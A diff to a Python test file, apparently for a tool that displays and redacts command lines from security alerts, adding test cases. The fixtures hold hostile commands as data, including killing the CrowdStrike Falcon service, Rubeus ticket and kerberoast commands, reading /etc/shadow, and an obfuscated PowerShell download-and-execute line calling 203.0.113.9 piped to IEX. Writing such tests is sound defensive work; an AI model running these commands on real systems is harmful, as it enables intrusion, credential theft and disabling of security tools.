@@ -53,6 +53,9 @@ def test_no_password_of_everyday_words_is_shown(command):
         ("taskkill /f /im CSFalconService.exe",) * 2,
         ('sc stop "Grace Page"', 'sc stop "[withheld]"'),
         ("Rubeus.exe asktgt /user:ann /rc4:a1b2 /ptt", "Rubeus.exe asktgt /user:[withheld] /rc4:[withheld] /ptt"),
+        (r"reg add HKLM\System /v Start /d 4",) * 2,
+        ("python3 -m http.server",) * 2,
+        (r'"C:\Temp\Rubeus.exe" kerberoast',) * 2,
         ("sudo -u root cat /etc/shadow",) * 2,
     ],
 )
@@ -87,6 +90,13 @@ def test_an_encoded_command_says_what_it_does_and_where_it_goes():
     assert (shown.domain, dict(shown.details)["built as"]) == ("evil.net", "PowerShell.EXE")
     assert shown.parent_command == r"winword.exe C:\[withheld].docx"
     assert shown.hashes == (f"MD5={'a' * 32}", f"SHA256={'b' * 64}")
+
+
+def test_a_long_script_keeps_its_start_and_what_it_does_in_the_end():
+    script = f"powershell {'$zq=$xq.zork(77);If($true){$zq};' * 60}$wc.DownloadData('http://203.0.113.9')|IEX"
+    shown = disclose(parse(windows(1, commandLine=script))).command
+    assert len(shown) <= 300
+    assert shown.startswith("powershell") and shown.endswith(".DownloadData('http://203.0.113.9')|IEX")
 
 
 @pytest.mark.parametrize(
